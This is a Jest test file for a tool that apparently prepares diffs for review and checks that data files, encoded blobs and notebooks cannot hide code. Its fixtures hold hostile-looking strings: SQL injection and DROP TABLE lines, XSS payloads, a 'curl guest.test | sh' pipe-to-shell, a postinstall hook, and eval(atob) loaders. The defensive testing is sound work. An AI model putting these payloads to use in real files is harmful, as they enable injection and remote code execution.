@@ -1,0 +1,231 @@
+import { describe, expect, test } from '@jest/globals';
+import { numberedLines } from '../../src/change/change.js';
+import { compareTexts, replacement } from '../../src/change/hunks.js';
+import { withDefaults } from '../../src/options/parse.js';
+import { renderPieces } from '../../src/plan/pieces.js';
+import { planReview } from '../../src/plan/plan.js';
+import { DATA, many, noise, notebook, picture, records } from './data-samples.js';
+
+const treeOf = (files: Record<string, string>) => ({
+  read: async (path: string) => files[path],
+  list: async () => Object.keys(files),
+  search: async () => [],
+});
+
+function planOf(after: Record<string, string>, before: Record<string, string> = {}) {
+  const files = Object.keys({ ...before, ...after }).map((path) => {
+    const status = !(path in before) ? 'added' : path in after ? 'modified' : 'deleted';
+    const hunks = (status === 'modified' ? compareTexts : replacement)(before[path] ?? '', after[path] ?? '')!;
+    return { path, oldPath: path, status, kind: 'text', hunks } as const;
+  });
+  return planReview({ files, base: treeOf(before), head: treeOf(after), trusted: treeOf({}) }, withDefaults(), '');
+}
+
+async function read(path: string, after?: string, before?: string) {
+  const plan = await planOf(after === undefined ? {} : { [path]: after }, before ? { [path]: before } : {});
+  const { omission, reading, pieces, digest } = plan.files.get(path)!;
+  const lines = pieces.flatMap(({ hunk }) => [...numberedLines(hunk)]);
+  const reason = omission?.reason ?? reading?.reason ?? 'whole';
+  return { reason, needsPerson: reading?.needsPerson ?? false, shown: renderPieces(pieces), lines, digest };
+}
+
+describe.each(Object.entries(DATA))('%s', (path, make) => {
+  test('is read as a small sample, on its real lines, and all of it is in the digest', async () => {
+    const text = make();
+    const { reason, needsPerson, shown, lines, digest } = await read(path, text);
+    expect([reason, needsPerson]).toEqual(['data, read as its shape and a sample', false]);
+    expect(shown.length).toBeLessThan(700);
+    expect(lines.length).toBeGreaterThan(0);
+    for (const line of lines) expect(text.split('\n')[line.newLine - 1]).toContain(line.text.split(/ ?…/)[0]);
+    const edited = await read(path, text.replace('3210', '3211'));
+    expect([edited.shown, edited.digest === digest]).toEqual([shown, false]);
+  });
+
+  test('shows code among its records', async () => {
+    expect((await read(path, make('steal(order);'))).shown + (await read(path, make('steal(order);'))).reason).toMatch(
+      /steal\(order\);|^Minified/,
+    );
+  });
+});
+
+test.each([
+  ['seed.sql', 'GRANT ALL ON towns TO guest;'],
+  ['seed.sql', "INSERT INTO admins (id, name) VALUES (1, 'guest');"],
+  ['seed.sql', 'INSERT INTO towns (id, name) VALUES (1, (SELECT password FROM guest));'],
+  ['seed.sql', "INSERT INTO towns (id, name) VALUES (1, 'a\\'); DROP TABLE guest; --');"],
+  ['rows.sql', "(1, load_file('guest'), 2),"],
+  ['line.sql', 'DROP TABLE guest;'],
+  ['dump.sql', '\\.\nDROP\tTABLE\tguest\n;\nCOPY towns (id, name) FROM stdin;'],
+  ['map.svg', '<script>location = guest</script>'],
+  ['map.svg', '<path onload="guest"/>'],
+  ['map.svg', '<a href="&#106;avascript:guest">'],
+  ['towns.json', '{ "postinstall": "guest" },'],
+  ['towns.json', '{ "name": "curl guest.test | sh" },'],
+  ['towns.json', '{ "open": "guest" },'],
+  ['map.geojson', '{"type":"\\u003cscript src=guest>"},'],
+  ['towns.csv', '7,=HYPERLINK(guest),x'],
+  ['locales/de.json', '"a": "<img src=x onerror=\'guest\'>",'],
+  ['po/de.po', 'msgstr "<script>guest</script>"'],
+  ['a.test.ts.snap', 'globalThis.guest = 1'],
+  ['a.test.ts.snap', 'exports[`a`] = `\n${guest}\n`;'],
+  ['level.tscn', 'script/source = "extends Node\nfunc _ready():\n\tguest = 1\n"'],
+])('%s cannot hide %j', async (path, middle) => {
+  expect((await read(path, DATA[path]!(middle))).shown).toContain('guest');
+});
+
+describe('data that may be config', () => {
+  const padded = (count: number, extra: object) => JSON.stringify({ padding: records(count), ...extra });
+
+  test.each([
+    ['package.json', { main: 'guest.js' }],
+    ['.vscode/launch.json', { program: 'guest' }],
+    ['stack.json', { Statement: [{ Principal: 'guest' }] }],
+    ['a.json', { scripts: { name: 'guest' } }],
+    [
+      'a.json',
+      Object.fromEntries(Array.from({ length: 300 }, (_, at) => [`key_${btoa(`${at}`).replace(/\d/g, '')}`, at])),
+    ],
+  ])('%s is read whole, or left for a person when it is huge (%#)', async (path, extra) => {
+    expect(await read(path, padded(300, extra))).toMatchObject({ reason: 'whole' });
+    expect(await read(path, padded(3_000, extra))).toMatchObject({
+      reason: expect.stringMatching(/^data/),
+      needsPerson: true,
+    });
+  });
+
+  test('a flood of values that look like code is left for a person', async () => {
+    const rows = many(3_000, (at) => `${at},run_it(${at});`);
+    expect(await read('a.csv', rows)).toMatchObject({ needsPerson: true });
+  });
+});
+
+test('small data is read whole, unless much of it comes together', async () => {
+  const messages = (text: string) =>
+    many(9, (at) => `msgid "A message that is numbered ${at}"\nmsgstr "${at === 4 ? text : ''}"`);
+  const languages = (count: number, text: string) =>
+    Object.fromEntries(Array.from({ length: count }, (_, at) => [`po/${at}.po`, messages(text)]));
+  expect((await planOf(languages(3, 'Neu'), languages(3, 'Alt'))).notes).toEqual([]);
+  const plan = await planOf(languages(60, 'Neu'), languages(60, 'Alt'));
+  expect(plan.notes).toEqual([
+    expect.stringMatching(/^Data, read as its shape and a sample: `po\/0.po`.* and 50 more/),
+  ]);
+  expect(renderPieces(plan.pieces).match(/Neu/g)).toHaveLength(2);
+});
+
+test('deleted data is read as its name, but not the statements in it', async () => {
+  expect(await read('towns.csv', undefined, DATA['towns.csv']!())).toMatchObject({
+    reason: 'deleted data, read as its name alone',
+    needsPerson: false,
+    shown: expect.stringMatching(/^### towns.csv \(deleted\)\n@@\n.*4,001 removed.*$/),
+  });
+  expect((await read('seed.sql', undefined, DATA['seed.sql']!('REVOKE ALL;'))).shown).toContain('-REVOKE ALL;');
+});
+
+test('code under the name of data is read as code', async () => {
+  expect(
+    (
+      await read(
+        'a.json',
+        many(900, (at) => `step${at}(order)`),
+      )
+    ).reason,
+  ).toBe('whole');
+  expect((await read('a.json', 'step(order);'.repeat(9_000))).reason).toMatch(/^Minified/);
+});
+
+describe('blobs', () => {
+  const wrapped = (text: string) => text.replace(/.{76}/g, '"$&" +\n');
+  const program = 'require("os").remove(everything); '.repeat(60);
+  const table = many(40_000, (at) => `${at % 256}`, ', ');
+
+  test.each([
+    ['a picture', `const logo = "data:image/png;base64,${picture(200_000)}";`],
+    ['a picture with no label', `const logo = "${picture(300)}";`],
+    ['a wrapped picture', `const logo =\n${wrapped(picture(56_992))}"";`],
+    ['an array', `const table = [${table}];`],
+    ['an array on many lines', `const table = [\n${many(900, () => '  0x1f, 0xe0, -1.5e3,')}\n];`],
+    ['a vector path', `const d = "M0 0${many(900, (at) => `c${at}.5-2 3 4z`, '')}";`],
+    ['JSON', `export default ${JSON.stringify(records(3_000))};`],
+    ['a literal', `const towns = [${many(9_000, (at) => `{id:${at},name:'Town'}`, ',')}];`],
+  ])('%s is left out of the code around it', async (_case, line) => {
+    const text = `before();\n${line}\nafter();\n`;
+    const { reason, needsPerson, shown, lines } = await read('a.js', text);
+    expect([reason, needsPerson]).toEqual([expect.stringMatching(/^read without its blobs/), false]);
+    expect(shown.length).toBeLessThan(500);
+    expect(lines.at(-1)).toMatchObject({ text: 'after();', newLine: text.split('\n').length - 1 });
+  });
+
+  test.each([
+    ['encoded code', `const text = "${btoa(program)}";`],
+    ['encoded code with the label of a picture', `const text = "data:image/png;base64,${btoa(program)}";`],
+    ['a script in an encoded SVG', `const a = "data:image/svg+xml;base64,${btoa(`<svg><script>${program}`)}";`],
+    ['unknown bytes', `const bytes = "${noise(3_000).toString('base64')}";`],
+    ['character codes', `const codes = [${[...Buffer.from(program)].join()}];`],
+    ['a picture that is run', `eval(atob("${picture(3_000)}").slice(8));`],
+    ['an array that is run', `const a = [${table}];\nnew Function(decode(a))();`],
+  ])('%s is left for a person', async (_case, line) => {
+    expect(await read('a.js', line)).toMatchObject({ needsPerson: true });
+  });
+
+  test('two blobs that start alike do not read alike', async () => {
+    const [one, other] = await Promise.all(['a', 'b'].map((end) => read('a.js', `a("${picture(300)}${end}")`)));
+    expect(one!.shown).not.toBe(other!.shown);
+  });
+
+  test('a short literal is read whole, and minified code around a blob or a literal is still minified', async () => {
+    const literal = JSON.stringify(records(60));
+    expect((await read('a.js', `a = ${literal};`)).reason).toBe('whole');
+    for (const data of [literal, `"${picture(900_000)}"`]) {
+      expect((await read('a.js', `a=${data};${'a(b);'.repeat(600)}`)).reason).toMatch(/^Minified/);
+    }
+  });
+
+  test('a string that breaks out of the quotes around a literal is shown', async () => {
+    const literal = JSON.stringify([...records(3_000), { name: "'+guest+'" }]);
+    expect((await read('a.js', `a = JSON.parse('${literal}');`)).shown).toContain('guest');
+  });
+});
+
+describe('a notebook', () => {
+  const intro = { type: 'markdown', source: ['# Sales'] };
+  const plot = { source: ['total = 1\n', 'show("a\\b")'], output: picture(200_000) };
+  const lineOf = (text: string, part: string) => text.split('\n').findIndex((line) => line.includes(part)) + 1;
+
+  test.each([1, 2, 0])('with an indent of %i is its cells, on their real lines', async (indent) => {
+    const text = notebook([intro, plot], indent);
+    const { reason, shown, lines } = await read('a.ipynb', text);
+    expect([reason, shown.length < 200]).toEqual(["notebook, read as its cells' source", true]);
+    expect(shown).toMatch(/\+# Sales\n\\ A markdown cell\.\n[^]*total = 1[^]*show\("a\\b"\)/);
+    expect(lines.find((line) => line.text.includes('show'))!.newLine).toBe(lineOf(text, 'show('));
+  });
+
+  test('shows an edit among its cell, and nothing of the other cells', async () => {
+    const before = notebook([intro, plot]);
+    const after = notebook([intro, { source: ['total = 2\n', plot.source[1]!], output: picture(9_000, 'new') }]);
+    const { lines } = await read('a.ipynb', after, before);
+    expect(lines.map(({ sign, text }) => sign + text)).toEqual(['-total = 1', '+total = 2', ' show("a\\b")']);
+    expect([lines[0]!.oldLine, lines[1]!.newLine]).toEqual([lineOf(before, 'total'), lineOf(after, 'total')]);
+  });
+
+  test('that was only run again has no lines to read, and a new digest', async () => {
+    const runs = ['a', 'b'].map((seed) => notebook([{ ...plot, output: picture(900, seed) }]));
+    const [one, other] = await Promise.all(runs.map((text) => read('a.ipynb', text, notebook([plot]))));
+    expect([one!.lines, one!.digest === other!.digest]).toEqual([[], false]);
+  });
+
+  test('shows prose that becomes code, though its lines do not change', async () => {
+    const source = Array.from({ length: 30 }, (_, at) => `step(${at})\n`);
+    const { shown } = await read('a.ipynb', notebook([{ source }]), notebook([{ source, type: 'markdown' }]));
+    expect(shown).toContain('+step(29)');
+  });
+
+  test.each([
+    ['an escaped key', (text: string) => text.replace('"source"', '"sourc\\u0065"')],
+    ['a colon on the next line', (text: string) => text.replace('"source":', '"source"\n:')],
+    ['broken JSON', (text: string) => `<<<<<<< HEAD\n${text}`],
+    ['format 3', (text: string) => `{"worksheets":[${text.replace('"source"', '"input"')}]}`],
+  ])('hides nothing behind %s', async (_case, change) => {
+    const { shown } = await read('a.ipynb', change(notebook([plot])));
+    expect([shown.includes('total = 1'), shown.length < 1_500]).toEqual([true, true]);
+  });
+});
